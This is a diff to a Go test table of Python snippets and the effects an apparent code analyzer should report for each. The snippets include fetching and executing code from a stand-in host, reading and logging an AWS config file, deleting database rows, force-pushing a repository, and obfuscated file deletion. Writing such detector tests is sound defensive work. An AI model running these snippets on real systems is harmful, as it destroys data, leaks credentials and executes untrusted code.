@@ -77,6 +77,13 @@ var pythonExamples = []example{
 	{"exec(base64.b64decode(s))", "eval <decoded"},
 	{"exec(requests.get('https://x.test').text)", "request https://x.test (GET); eval <net:https://x.test"},
 	{"ｅval(x)", "obscure"},
+	{"next(iter([os])).remove('a')", "obscure"},
+	{"monkeypatch.setattr(os, 'remove', f).undo()", ""},
+	// Libraries that are known by their methods' names, or not at all.
+	{"c = ConfigParser(); c.read('/h/.aws/config'); log().info(c['a'])", "read /h/.aws/config; print <file:/h/.aws/config"},
+	{"print(openai.OpenAI(api_key=os.environ['KEY']).models.list())", ""},
+	{"app().db.session.query(User).delete(); find().delete()", "remote-r (delete); remote (delete)"},
+	{"git.Repo('.').remote().push(force=True); sh.rm('a')", "exec git push --force; exec rm a"},
 	// The caller's stand-ins.
 	{"os.remove('\U00100000/a'); os.remove(os.path.dirname('/a/\U00100000'))", "delete \U00100000/a; delete …"},
 	{"print('\U00100000'[1:]); \U00100000", "obscure; print <caller:\U00100000"},
